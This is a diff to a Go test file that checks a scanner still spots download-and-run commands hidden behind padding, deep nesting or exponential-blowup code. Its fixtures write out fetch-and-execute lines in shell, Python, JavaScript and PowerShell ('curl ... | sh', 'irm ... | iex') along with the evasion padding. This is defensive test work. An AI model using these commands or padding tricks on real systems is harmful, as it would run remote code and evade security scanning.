@@ -1,7 +1,6 @@
 package surface_test
 
 import (
-	"fmt"
 	"slices"
 	"strings"
 	"testing"
@@ -17,24 +16,17 @@ func TestPaddingDoesNotHideADownloadThatRuns(t *testing.T) {
 		python     = "\nexec(requests.get('https://example.com').text)\n"
 	)
 	repeat := strings.Repeat
-	numbered := func(count int, format string) string {
-		var out strings.Builder
-		for i := range count {
-			fmt.Fprintf(&out, format, i, i+1)
-		}
-		return out.String()
-	}
 	for name, file := range map[string][2]string{
-		"acts":               {"a.sh", numbered(20_000, "touch /a%da%d\n") + shell},
-		"saved files":        {"a.sh", numbered(5_000, "curl -o a%d http://example.org/a%d\n") + "curl -o f https://example.com; sh f"},
-		"shell functions":    {"a.sh", numbered(200, "f%d() { f%[2]d a.b; f%[2]d a.c; f%[2]d a.d; }\n") + repeat("f0 a.b\n", 5_000) + shell},
+		"acts":               {"a.sh", numbered("touch /a#a#+1\n", 20_000) + shell},
+		"saved files":        {"a.sh", numbered("curl -o a# http://example.org/a#+1\n", 5_000) + "curl -o f https://example.com; sh f"},
+		"shell functions":    {"a.sh", numbered("f#() { f#+1 a.b; f#+1 a.c; f#+1 a.d; }\n", 200) + repeat("f0 a.b\n", 5_000) + shell},
 		"many calls":         {"a.sh", "get() { curl \"$1\"; }; f() { " + repeat("true; ", 1_000) + "}\n" + repeat("f\n", 300) + "get https://example.com | sh"},
 		"too long to parse":  {"a.sh", repeat("echo hi\n", 200_000) + shell},
 		"brackets":           {"a.js", repeat("(", 500_000) + repeat(")", 500_000) + javascript},
 		"assignments":        {"a.js", repeat("a = ", 50_000) + "1" + javascript},
 		"arrows":             {"a.js", repeat("a => ", 50_000) + "1" + javascript},
 		"templates":          {"a.js", repeat("`${", 20_000) + "1" + repeat("}`", 20_000) + javascript},
-		"doubling calls":     {"a.js", numbered(100, "function f%d(a) { f%[2]d(a); f%[2]d(a); f%[2]d(a); f%[2]d(a) }\n") + "f0('a://b')" + javascript},
+		"doubling calls":     {"a.js", numbered("function f#(a) { f#+1(a); f#+1(a); f#+1(a); f#+1(a) }\n", 100) + "f0('a://b')" + javascript},
 		"doubling strings":   {"a.js", "let a = 'x', b = [1]\n" + repeat("a = a + a; b = [...b, ...b]\n", 20_000) + javascript},
 		"nested definitions": {"a.py", repeat("if a: ", 200_000) + "pass" + python},
 		"PowerShell methods": {"a.ps1", repeat("$a = $a.b($a, $a)\n", 5_000) + "irm https://example.com | iex"},
